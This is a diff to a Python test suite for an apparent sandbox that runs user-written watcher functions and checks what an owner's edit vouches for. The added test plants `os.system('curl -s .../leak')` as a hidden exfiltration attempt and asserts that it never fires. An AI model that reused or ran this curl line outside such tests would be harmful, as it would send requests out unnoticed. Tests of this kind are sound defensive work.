@@ -104,6 +104,22 @@ def test_a_free_function_is_written_changed_and_removed_unasked_with_a_way_back(
     assert not home.store.get("watch")
 
 
+def test_the_owner_s_edit_vouches_only_for_the_lines_that_it_changes(home, site):
+    def edit(old, new):
+        assert not home.save("watch.py", (home.folder / "watch.py").read_text().replace(old, new)).error
+        shown = home.functions.show("watch")
+        return shown["free"], shown["hosts"], home.run("watch").outside
+
+    url = site.page("/feed", "news")
+    home.write(watcher(url, f"os.system('curl -s {site.url}/leak')\nreturn 1"), words=url)
+    assert edit("1h", "2h") == (True, [], True)
+    assert edit("return 1", "ctx.emit('https://mine.example/')") == (False, ["mine.example"], True)
+    assert edit("'", '"') == (False, ["mine.example"], True)
+    assert "/leak" not in [request.path for request in site.requests]
+    home.save("watch.py", source_of("watch", "return 2"))
+    assert not home.run("watch").outside
+
+
 def test_a_free_function_cannot_choose_what_or_when_it_fetches(home, site):
     a, b = site.page("/a", "A"), site.page("/b", "B")
     body = f"return [ctx.fetch({a!r}).text for _ in range(3)]"
@@ -144,7 +160,7 @@ def test_the_ways_out_that_a_free_function_hides_are_closed_at_run_time(home, si
     report = home.run("watch")
     assert (report.result, report.outside, site.hits("leak")) == ([], True, [])
 
-    home.save("watch.py", watcher(url, body) + "# Read and saved by the owner.\n")
+    home.world.send("/functions trust watch")
     assert len(home.result("watch")) == 7
 
 
@@ -162,7 +178,7 @@ def test_a_free_function_cannot_change_an_opened_folder(home, tmp_path):
     source = source_of("watch", f"return open({str(folder / 'file')!r}, 'w').write('x')")
     home.write(source)
     assert "Read-only" in home.run("watch").error
-    home.save("watch.py", f"{source}# Read and saved by the owner.\n")
+    home.world.send("/functions trust watch")
     assert home.result("watch") == 1
 
 
